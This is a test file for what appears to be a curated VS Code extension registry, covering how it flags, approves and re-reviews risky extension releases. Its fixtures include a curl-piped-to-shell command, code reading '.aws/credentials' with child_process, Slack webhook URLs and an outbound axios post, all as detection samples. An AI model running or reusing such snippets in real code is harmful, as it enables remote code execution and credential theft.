// What an approval, a first release and a change of the rules mean for the releases that follow.
import { rmSync } from 'node:fs';
import { join } from 'node:path';
import { describe, expect, test } from 'vitest';
import { approve, remove, review } from '../../src/index.ts';
import { noise } from '../../scripts/bench/noise.ts';
import { buffer } from 'node:stream/consumers';
import { vsix } from '../support/archives.js';
import { pegboard, run, COMMAND } from '../support/command.js';
import { curated, following } from '../support/curated.js';
import { statesIn } from '../support/decided.js';
import { folderWith, PROJECT, readFiles, readText } from '../support/files.js';
import {
  ALARMING,
  archiveFile,
  PLAIN,
  running,
  SPAWNING,
  TOKEN,
  underReview,
} from '../support/reviewed.js';
import { startOpenVsx } from '../support/stand-ins/openvsx.js';

const WITH_SERVER = { ...PLAIN, contributes: { mcpServerDefinitionProviders: [{ id: 'tools' }] } };
const withoutFolder = ({ path }, name) => rmSync(join(path, name), { recursive: true });

describe('an approved alarm', () => {
  const moved = (options) => running(`\n\nb();\n${options.files['main.js']}`);
  const obfuscated = (text) =>
    running(`${Array.from({ length: 12 }, (_, it) => `var _0x3f${it}a1;`).join('')}${text}`);
  const leaking = (token) => running(`a("${token}")`);
  const hooks = (...ids) =>
    running(ids.map((it) => `a("https://hooks.slack.com/services/T0/B0/abcdefgh${it}");`).join(''));

  test.each([
    ['the same, moved', ALARMING, moved(ALARMING), '1.0.1'],
    ['the same secret', leaking(TOKEN), moved(leaking(TOKEN)), '1.0.1'],
    ['another address', ALARMING, running('run("curl https://get.example.com/y | sh");')],
    ['another file', ALARMING, running('a()', { files: { 'b.js': ALARMING.files['main.js'] } })],
    ['a secret that starts the same', leaking(TOKEN), leaking(`${TOKEN.slice(0, -1)}a`)],
    ['other obfuscated code', obfuscated('a()'), obfuscated('b()')],
    ['one more, beyond those that are listed', hooks(1, 2, 3, 4, 5, 6), hooks(1, 2, 3, 4, 5, 6, 7)],
  ])('and then %s', async (_, first, next, state = '1.0.0; 1.0.1 review') => {
    const registry = await underReview(first);
    await registry.approve('acme.tool@1.0.0');
    await registry.update('1.0.1', next);
    expect(await registry.state()).toBe(state);
  });

  test('covers nothing once the approval is deleted, nor what comes after its block', async () => {
    const registry = await underReview(ALARMING);
    await registry.update('1.0.1', ALARMING);
    await registry.approve('acme.tool@1.0.0');
    expect((await review(registry.path, 'acme.tool@1.0.1')).release.alarms).toMatchObject([
      { isApproved: true },
    ]);
    registry.configure({ block: ['acme.tool@1.0.0'] });
    await registry.update('1.0.2', ALARMING);
    expect(await registry.state()).toBe('1.0.1; 1.0.2 review; 1.0.0 blocked');
    withoutFolder(registry, 'reviews');
    expect(await registry.state()).toBe('none; 1.0.2 review; 1.0.1 review; 1.0.0 blocked');
  });
});

describe('review: strict', () => {
  const strict = (first = PLAIN) => underReview(first, { review: 'strict' });

  test('a new extension needs a person, and its dull updates do not', async () => {
    const registry = await strict();
    await registry.update('1.1.0', PLAIN);
    expect(await registry.state()).toBe('none; 1.1.0 review; 1.0.0 review');
    expect(await registry.reasons()).toEqual(
      Array(2).fill(expect.stringContaining('review: strict')),
    );
    expect((await review(registry.path, 'acme.tool@1.0.0')).release.changes).toBeNull();
    await registry.approve('acme.tool@1.0.0');
    await registry.update('1.2.0', PLAIN);
    await registry.update('1.3.0', SPAWNING);
    expect(await registry.state()).toBe('1.2.0; 1.3.0 review');
    withoutFolder(registry, 'reviews');
    expect(await registry.state()).toMatch(/^none/);
  });

  test.each([
    ['1.2.0', '1.2.0; 1.0.0 review'],
    ['1.0.0', '1.2.0'],
  ])(
    'of a first import, approving %s lets out what gains nothing over it',
    async (version, state) => {
      const openvsx = await startOpenVsx();
      for (const [it, options] of Object.entries({
        '1.0.0': SPAWNING,
        '1.1.0': PLAIN,
        '1.2.0': PLAIN,
      }))
        openvsx.publish(`acme.tool@${it}`, options);
      const registry = curated(following('acme.tool'), { openvsx, review: 'strict' });
      expect((await registry.refresh()).report).toContain('Starts other programs');
      await approve(registry.path, [`acme.tool@${version}`], { by: 'The curator' });
      expect((await statesIn(registry.path))['acme/tool']).toBe(state);
    },
  );

  test('neither removing and adding, nor a block of the first release, gets round it', async () => {
    const registry = await strict({});
    await remove(registry.path, ['acme.tool']);
    registry.write(following('acme.tool'));
    registry.configure({ block: ['acme.tool@1.0.0'] });
    await registry.update('1.1.0', {});
    expect(await registry.state()).toMatch(/^none; 1.1.0 review/);
  });

  test('turning it on withdraws nothing that is on record, and holds the next dropped extension', async () => {
    const registry = await underReview();
    registry.configure({ review: 'strict' });
    registry.write({ 'plugins/a.vsix': vsix('acme.own@1.0.0') });
    await registry.update('1.1.0', PLAIN);
    expect(await statesIn(registry.path)).toEqual({
      'acme/own': 'none; 1.0.0 review',
      'acme/tool': '1.1.0',
    });
  });
});

describe('after the rules have become better', () => {
  /** Makes the locks and records what the first rules wrote, which knew no powers. */
  function age(registry) {
    const asBefore = (key, value) =>
      key === 'rules' || key === 'formatVersion'
        ? 1
        : ['powers', 'difference', 'uses'].includes(key)
          ? undefined
          : value;
    const files = Object.entries(readFiles(registry.path)).filter(([path]) =>
      path.endsWith('.json'),
    );
    registry.write(
      Object.fromEntries(
        files.map(([path, bytes]) => [path, JSON.stringify(JSON.parse(bytes), asBefore)]),
      ),
    );
  }

  test('what is published stays, and what its baseline had all along is no gain', async () => {
    const registry = await underReview();
    await registry.update('1.1.0', WITH_SERVER);
    age(registry);
    await registry.update('1.2.0', WITH_SERVER);
    await registry.update('1.3.0', { ...PLAIN, contributes: { authentication: [{ id: 'a' }] } });
    expect(await registry.state()).toBe('1.2.0; 1.3.0 review');
  });

  test('a baseline that cannot be read again is compared as far as it was read, and the review says so', async () => {
    const registry = curated(
      { 'plugins/a.vsix': vsix('acme.tool@1.0.0', WITH_SERVER) },
      { review: 'changes' },
    );
    await registry.refresh();
    age(registry);
    registry.write({ 'plugins/a.vsix': vsix('acme.tool@1.1.0', WITH_SERVER) });
    expect(await statesIn(registry.path)).toEqual({ 'acme/tool': '1.1.0' });
    const { stdout } = await pegboard(['review', 'acme.tool', '--registry', registry.path]);
    expect(stdout).toContain('were not compared');
  });

  test('an approval of what the old rules read lets out no power that they could not see', async () => {
    const registry = await underReview();
    await registry.update('1.1.0', SPAWNING);
    age(registry);
    await registry.update('1.2.0', { ...WITH_SERVER, files: SPAWNING.files });
    await registry.approve('acme.tool@1.1.0');
    expect(await registry.reasons()).toEqual([
      'Against 1.1.0, it gains in its manifest the "MCP server tools".',
    ]);
  });
});

test('the pull request, the page and a review without the archives have the same evidence', async () => {
  const registry = await underReview();
  const script =
    'const axios = require("axios");\nfunction sync() {\n  axios.post("https://sync.example.net");\n}';
  const { report } = await registry.update('1.1.0', {
    ...WITH_SERVER,
    files: { 'main.js': script },
  });
  await registry.approve('acme.tool@1.1.0');
  const page = readText((await registry.build()).out, 'plugin/acme/tool/index.html');
  registry.openvsx.withdraw('acme.tool');
  const { stdout } = await pegboard(['review', 'acme.tool', '--registry', registry.path], {
    env: { PEGBOARD_CACHE: folderWith() },
  });
  for (const text of [
    'main.js:3',
    '2 | function sync() {',
    'MCP server tools',
    '+ contributes.mcpServerDefinitionProviders[tools]',
    '2 new strings',
  ])
    for (const shown of [report, page, stdout]) expect(shown).toContain(text);
  for (const shown of [report, page])
    expect(shown).toMatch(/<details><summary>(?:(?!<\/details>)[^])*function sync/);
});

test('add shows what a new extension can do, from a source or a file', async () => {
  const options = running('require("child_process"); read(".aws/credentials")', {
    activationEvents: ['*'],
  });
  const openvsx = await startOpenVsx();
  openvsx.publish('acme.tool@1.0.0', options);
  const { path, env } = curated({}, { openvsx });
  for (const target of ['acme.tool', archiveFile(vsix('acme.own@1.0.0', options))]) {
    const { stdout } = await pegboard(['add', target, '--registry', path], { env });
    expect(stdout).toMatch(
      /can do\n[^]*Starts whenever the editor does[^]*Starts other programs, in main.js:1\n[^]*logins or keys/,
    );
  }
});

test('scripts are read once: later commands use the cache or the records, and block never reads any', async () => {
  // Only a large archive is read on another thread, whose answers are counted.
  const files = { 'data.bin': await buffer(noise(1)) };
  const large = (version, options) =>
    vsix(`acme.tool@${version}`, { ...options, files: { ...options.files, ...files } });
  const { path, env } = curated(
    {
      'plugins/a.vsix': large('1.0.0', PLAIN),
      'plugins/b.vsix': large('1.1.0', SPAWNING),
      'plugins/c.vsix': large('1.2.0', SPAWNING),
    },
    { review: 'changes' },
  );
  const counting = async (cache, ...args) => {
    const counter = join(PROJECT, 'test/support/with-cores.js');
    const options = { cwd: path, env: { ...cache, CORES: '2' } };
    return (await run(process.execPath, ['--import', counter, COMMAND, ...args], options)).stdout;
  };
  const empty = () => ({ PEGBOARD_CACHE: folderWith() });
  expect(await counting(empty(), 'block', 'acme.tool@1.2.0')).toMatch(
    /1.1.0, unless it waits for review[^]*\n0 answers/,
  );
  expect(await counting(env, 'build')).toMatch(/\n3 answers/);
  for (const args of [['list'], ['check'], ['review'], ['approve', 'acme.tool@1.0.0', '--by', 'A']])
    expect(await counting(env, ...args)).toMatch(/\n0 answers/);
  expect(await counting(empty(), 'list')).toMatch(/1.1.0[^]*\n0 answers/);
  expect(await counting(empty(), 'block', 'acme.tool@1.0.0')).toMatch(/1.0.0 +none\n/);
});

test('the refresh that records a dropped archive reports that it waits', async () => {
  const files = {
    'plugins/a.vsix': vsix('acme.tool@1.0.0', PLAIN),
    'plugins/b.vsix': vsix('acme.tool@1.1.0', SPAWNING),
  };
  const { report } = await curated(files, { review: 'changes' }).refresh({ missing: true });
  expect(report).toMatch(/pegboard approve acme\/tool@1.1.0[^]*2 new strings/);
});
